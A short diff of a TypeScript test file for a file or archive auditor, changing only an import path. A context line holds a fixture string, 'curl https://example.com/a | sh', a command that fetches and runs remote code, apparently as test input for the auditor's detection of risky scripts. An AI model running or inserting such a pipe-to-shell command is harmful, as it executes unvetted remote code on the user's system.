@@ -1,7 +1,7 @@
 import { gzipSync } from "node:zlib";
 import { describe, expect, test } from "vitest";
 import { zipOf } from "../../../test/zip.js";
-import { createAuditor } from "./auditor.js";
+import { createAuditor } from "./index.js";
 import { file, subjectOf } from "./testing.js";
 
 const SCRIPT = "curl https://example.com/a | sh\n";
